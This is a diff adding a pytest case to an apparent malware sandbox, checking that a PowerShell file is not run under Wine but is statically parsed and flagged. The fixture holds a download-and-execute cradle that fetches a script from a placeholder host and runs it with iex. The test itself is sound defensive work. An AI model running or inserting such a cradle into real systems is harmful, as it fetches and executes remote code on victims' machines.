@@ -77,3 +77,13 @@ def test_static_facts_survive_garbled_headers(appliance):
 
 def test_entropy(appliance):
     assert appliance.detonate(appliance.file("even", bytes(range(16)) * 9)).report["static"]["entropy"] == 4
+
+
+@pytest.mark.any_engine
+def test_what_wine_cannot_run_is_read_for_its_commands(appliance):
+    text = "$page = (New-Object Net.WebClient).DownloadString('http://stage.test/a')\r\niex $page\r\n"
+    run = appliance.detonate(appliance.file("notice.txt", text.encode("utf-16")))
+    assert (run.run["outcome"], run.run["reason"]) == (
+        "not_executed", "it is a PowerShell script, which Wine cannot run")
+    assert run.report["static"]["urls"] == ["http://stage.test/a"] and len(run.report["static"]["commands"]) == 2
+    assert run.report["signatures"][0]["name"] == "powershell_download_run"
